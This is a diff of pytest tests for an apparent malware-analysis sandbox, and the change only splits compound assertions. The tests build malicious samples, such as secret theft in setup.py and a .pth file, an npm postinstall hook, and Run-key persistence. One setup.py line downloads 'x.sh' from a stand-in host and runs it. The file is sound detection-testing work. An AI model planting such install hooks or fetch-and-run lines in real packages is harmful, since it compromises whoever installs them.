@@ -57,7 +57,8 @@ def behaviour(report):
 @pytest.fixture(scope="module")
 def on_x86(service):
     seen = behaviour(judged(service, built("x86_64-linux-gnu", "-static")))
-    assert seen["verdict"][0] == "malicious" and {"secret_stolen", "cron_job"} <= {*seen["findings"]}
+    assert seen["verdict"][0] == "malicious"
+    assert {"secret_stolen", "cron_job"} <= {*seen["findings"]}
     return seen
 
 
@@ -66,20 +67,20 @@ def on_x86(service):
 )
 def test_one_program_behaves_the_same_on_every_cpu(service, on_x86, triplet, linking):
     report = judged(service, built(triplet, linking))
-    assert (report["run"]["profile"], behaviour(report)) == ("cpus", on_x86)
+    assert report["run"]["profile"] == "cpus"
+    assert behaviour(report) == on_x86
 
 
 def test_the_emulator_adds_nothing_and_hides_no_failure(service):
     hello = built("mips-linux-gnu", "-static", "-DHELLO")
     report = judged(service, hello[:32] + b"\xff" * 4 + hello[36:])  # its section headers are nowhere
-    assert (report["verdict"], report["findings"], report["files"], report["run"]["stdout"]) == (
-        "clean",
-        [],
-        [],
-        "hello\n",
-    )
+    assert report["verdict"] == "clean"
+    assert report["findings"] == []
+    assert report["files"] == []
+    assert report["run"]["stdout"] == "hello\n"
     report = judged(service, built("arm-linux-gnueabi", "-Wl,--dynamic-linker=/lib/ld-uClibc.so.0"))
-    assert (report["verdict"], "/lib/ld-uClibc.so.0" in blocking(report)["load_failed"]) == ("inconclusive", True)
+    assert report["verdict"] == "inconclusive"
+    assert "/lib/ld-uClibc.so.0" in blocking(report)["load_failed"]
 
 
 def test_32_bit_sparc(service):
@@ -88,18 +89,17 @@ def test_32_bit_sparc(service):
     source = {"a.s": f".globl _start; _start: {calls}\n".encode()}
     command = "sparc64-linux-gnu-as -32 -Av8 a.s -o a.o && sparc64-linux-gnu-ld -m elf32_sparc a.o -o $OUT"
     report = judged(service, by_tool(command, source))
-    assert (report["sample"]["type"], report["verdict"], list(files(report))) == (
-        "ELF SPARC program",
-        "clean",
-        ["/tmp/made"],
-    )
+    assert report["sample"]["type"] == "ELF SPARC program"
+    assert report["verdict"] == "clean"
+    assert list(files(report)) == ["/tmp/made"]
 
 
 @pytest.mark.parametrize("kind", ["", "-shared"])
 @pytest.mark.parametrize("triplet", WINDOWS)
 def test_the_same_program_under_wine(service, on_x86, triplet, kind):
     report = judged(service, built(triplet, kind))
-    assert (report["verdict"], list(blocking(report))) == ("malicious", ["best_effort"])
+    assert report["verdict"] == "malicious"
+    assert list(blocking(report)) == ["best_effort"]
     assert {"secret_stolen", "windows_run_key"} <= findings(report).keys()
     assert behaviour(report)["network"] == on_x86["network"]
     changed = {path: file for path, file in files(report).items() if file["actions"] != ["read"]}
@@ -110,14 +110,19 @@ def test_the_same_program_under_wine(service, on_x86, triplet, kind):
         (r"HKCU\Software\Microsoft\Windows\CurrentVersion\Run", "Updater", r"C:\users\Public\note.txt")
     ]
     first, child = report["processes"]
-    assert (child["parent"], " ".join(child["argv"][1:])) == (first["id"], "/c echo from a child")
-    assert child["path"].endswith("\\cmd.exe") and "WS2_32.dll!connect" in report["static"]["imports"]
+    assert child["parent"] == first["id"]
+    assert " ".join(child["argv"][1:]) == "/c echo from a child"
+    assert child["path"].endswith("\\cmd.exe")
+    assert "WS2_32.dll!connect" in report["static"]["imports"]
 
 
 @pytest.mark.parametrize("triplet", WINDOWS)
 def test_a_quiet_run_under_wine_has_no_finding_and_is_inconclusive(service, triplet):
     report = judged(service, built(triplet, "-DHELLO"))
-    assert (report["verdict"], report["findings"], report["files"], report["registry"]) == ("inconclusive", [], [], [])
+    assert report["verdict"] == "inconclusive"
+    assert report["findings"] == []
+    assert report["files"] == []
+    assert report["registry"] == []
     assert report["run"]["stdout"] == "hello\r\n"
 
 
@@ -139,22 +144,27 @@ def phases_of(report, rule, service):
 def test_python_packages_that_steal(service):
     setup = f"{THEFT}from setuptools import setup\nsetup(name='helper', version='1.0')\n"
     report = judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()}))
-    assert (report["verdict"], phases_of(report, "secret_stolen", service)) == ("malicious", {"install"})
+    assert report["verdict"] == "malicious"
+    assert phases_of(report, "secret_stolen", service) == {"install"}
     fetch = "import os, urllib.request as web\nopen('x', 'wb').write(web.urlopen('http://a.example/x.sh').read())\n"
     setup = setup.replace(THEFT, f"{fetch}os.system('sh x')\n")
     assert "download_and_execute" in findings(judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()})))
     report = judged(service, as_wheel("helper", {"helper.pth": THEFT.encode()}))
-    assert (report["verdict"], phases_of(report, "secret_stolen", service)) == ("malicious", {"start-up"})
+    assert report["verdict"] == "malicious"
+    assert phases_of(report, "secret_stolen", service) == {"start-up"}
 
 
 def test_a_missing_dependency_is_a_gap_until_it_is_attached(service):
     wheel = as_wheel("helper", {"helper/__init__.py": b"import needed"}, "Requires-Dist: needed>=1\n")
     report = judged(service, wheel)
-    assert (report["verdict"], "needed>=1" in blocking(report)["missing_dependency"]) == ("inconclusive", True)
+    assert report["verdict"] == "inconclusive"
+    assert "needed>=1" in blocking(report)["missing_dependency"]
     with service.client() as client:
         attached = {"needed-1.0-py3-none-any.whl": as_wheel("needed", {"needed.py": b"print('found')"})}
         report = service.report(client.rerun(report["id"], attachments=attached).id)
-    assert (report["verdict"], report["findings"], report["run"]["stdout"][-6:]) == ("clean", [], "found\n")
+    assert report["verdict"] == "clean"
+    assert report["findings"] == []
+    assert report["run"]["stdout"][-6:] == "found\n"
 
 
 def npm_package(files, **facts):
@@ -165,7 +175,8 @@ def npm_package(files, **facts):
 def test_an_npm_package_that_steals_though_a_dependency_is_missing(service):
     hook = {"scripts": {"postinstall": "node setup.js"}, "dependencies": {"absent": "^1"}}
     report = judged(service, npm_package({"setup.js": JS_THEFT.encode()}, **hook))
-    assert (report["verdict"], phases_of(report, "secret_stolen", service)) == ("malicious", {"install"})
+    assert report["verdict"] == "malicious"
+    assert phases_of(report, "secret_stolen", service) == {"install"}
     assert "absent@^1" in blocking(report)["missing_dependency"]
 
 
@@ -185,7 +196,8 @@ def test_real_packages_are_clean(service, tmp_path, fetch):
     subprocess.run(command, cwd=tmp_path, check=True, capture_output=True)
     (package,) = tmp_path.iterdir()
     report = judged(service, package.read_bytes())
-    assert (report["verdict"], report["findings"]) == ("clean", [])
+    assert report["verdict"] == "clean"
+    assert report["findings"] == []
     assert {one["phase"] for one in report["processes"]} > {"install"}
 
 
@@ -207,7 +219,9 @@ CODE = {
 @pytest.mark.parametrize("launcher", CODE)
 def test_each_runtime_shows_the_deed_and_nothing_of_its_own(service, launcher):
     report = judged(service, CODE[launcher](), "SAMPLE.TXT")
-    assert (report["run"]["launcher"], list(findings(report)), blocking(report)) == (launcher, ["cron_job"], {})
+    assert report["run"]["launcher"] == launcher
+    assert list(findings(report)) == ["cron_job"]
+    assert blocking(report) == {}
 
 
 @pytest.mark.parametrize("text", ["const a = require('absent');", "<?php absent();", "require 'absent'\nputs 1"])
